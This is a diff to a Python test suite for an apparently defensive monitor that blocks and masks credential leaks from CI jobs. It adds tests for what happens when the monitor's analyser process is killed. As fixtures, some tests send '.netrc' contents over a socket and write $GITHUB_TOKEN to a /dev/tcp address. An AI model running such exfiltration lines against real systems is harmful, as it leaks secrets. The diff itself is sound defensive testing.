@@ -10,7 +10,8 @@ import subprocess
 import tempfile
 import threading
 
-from support import PATIENCE, PROGRAM, MonitorCase, needs_root, own_cgroup, remove_cgroup, wait_for
+from support import (PATIENCE, PROGRAM, MonitorCase, needs_root, own_cgroup, remove_cgroup,
+                     signal_analyser, wait_for)
 
 CLONE_NEWNS, CLONE_NEWNET = 0x20000, 0x40000000
 RESOLVER, GOOD, OTHER, INNER = "192.0.2.53", "192.0.2.1", "192.0.2.2", "10.9.0.1"
@@ -215,10 +216,10 @@ subprocess.run("true")
 print(socket.socket(type=socket.SOCK_DGRAM).sendto(b"jobs:1|c", ("{GOOD}", 9)))"""
         run = self.spawn(*self.enforced([GOOD], "sh", "-c", 'python3 -c "$0"; touch done', script))
         wait_for(lambda: self.collector.received, "credtrace to catch up")
-        run.send_signal(signal.SIGSTOP)
+        signal_analyser(run, signal.SIGSTOP)
         print(file=run.stdin, flush=True)
         wait_for((self.home / "done").exists, "the datagram")
-        run.send_signal(signal.SIGCONT)
+        signal_analyser(run, signal.SIGCONT)
         self.assertEqual(run.communicate(timeout=PATIENCE)[0], "8\n")
 
     def test_a_client_outside_gets_no_answer_and_that_is_an_alert(self):
@@ -288,10 +289,10 @@ secret = open(".netrc", "rb").read()
 sender.sendall(bytes(12 << 20) + secret)"""
         run = self.spawn(*self.enforced([GOOD], "python3", "-c", script))
         run.stdout.readline()
-        run.send_signal(signal.SIGSTOP)
+        signal_analyser(run, signal.SIGSTOP)
         print(file=run.stdin, flush=True)
         wait_for(lambda: int(self.senders()[0].split()[2]), "a write that is held")
-        run.send_signal(signal.SIGCONT)
+        signal_analyser(run, signal.SIGCONT)
         self.assertIn("ConnectionAbortedError", run.communicate(timeout=PATIENCE)[1])
         self.assertEqual((self.senders(), self.collector.received), ([], b""))
         self.assertTrue(self.alerts()[0]["credtrace"]["blocked"])
@@ -315,6 +316,40 @@ class Lifetime(EnforceCase):
         run.kill()
         run.wait(PATIENCE)
         self.assertEqual([self.attempt(run), self.attempt(run, OTHER)], ["EPERM", "EPERM"])
+
+    def test_a_run_stays_closed_and_masked_once_its_analyser_has_died(self):
+        script = f"python3 {self.client} >&3; echo $GITHUB_TOKEN >&2; echo late >&2"
+        run = self.spawn("sh", "-c", 'exec "$@" 3>&1', "sh",
+                         *self.enforced([GOOD], "sh", "-c", script))
+        self.assertEqual(self.attempt(run), "sent")
+        signal_analyser(run, signal.SIGKILL)
+        while "no network from here on" not in (line := run.stderr.readline()):
+            self.assertTrue(line)
+        self.assertEqual([self.attempt(run), self.attempt(run, OTHER)], ["EPERM", "EPERM"])
+        run.stdin.close()
+        errors = run.stderr.read()
+        self.assertEqual(run.wait(PATIENCE), 125, errors)
+        self.assertIn("standard error is incomplete", errors)
+        self.assertNotIn(self.token, errors)
+        self.assertNotIn("late\n", errors)
+        self.assertIn("analyser_died", str(self.summary()))
+
+    def test_a_monitor_is_closed_until_its_next_analyser_has_begun(self):
+        self.start_monitor("--enforce", "--allow", GOOD)
+        client = self.start_in("job", f"exec python3 {self.client}")
+        self.assertEqual(self.attempt(client), "sent")
+        # The supervisor is stopped, so that it cannot act on the death or start another analyser.
+        self.monitor.send_signal(signal.SIGSTOP)
+        signal_analyser(self.monitor, signal.SIGKILL)
+        self.assertEqual(self.attempt(client, OTHER), "EPERM")
+        self.start_in("job", f"echo $GITHUB_TOKEN >/dev/tcp/{GOOD}/{self.port}").wait(PATIENCE)
+        self.monitor.send_signal(signal.SIGCONT)
+        wait_for(lambda: any(alert["credtrace"].get("credentials") for alert in self.alerts()),
+                 "the next analyser to judge the write")
+        wait_for(lambda: self.attempt(client) == "sent", "the network to open")
+        self.assertEqual(self.attempt(client, OTHER), "EPERM")
+        self.stop_monitor()
+        self.assertNotIn(self.token.encode(), self.collector.received)
 
     def test_a_monitor_takes_over_from_a_dead_one_and_lets_go_when_stopped(self):
         options = ("--enforce", "--allow", GOOD)
